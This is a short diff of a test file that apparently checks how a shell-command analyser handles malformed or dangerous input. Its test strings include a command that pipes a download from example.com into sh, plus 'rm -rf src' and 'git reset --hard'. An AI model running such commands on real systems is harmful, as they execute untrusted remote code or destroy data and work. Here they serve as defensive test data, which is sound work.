@@ -50,7 +50,7 @@ test.each([
 
 test.each([
   ["bad syntax around a risk", "echo 'open; git reset --hard"],
-  ["bad syntax before a download is run", "ls (a; curl -s https://example.com/a | sh"],
+  ["bad syntax before a download is run", "ls ); curl -s https://example.com/a | sh"],
   ["bad syntax in a substitution", "echo $(if a; rm -rf src)"],
   ["a long line", `echo ${"a".repeat(1_000_000)}`],
   ["deep nesting", `${"echo $(".repeat(10_000)}${")".repeat(10_000)}`],
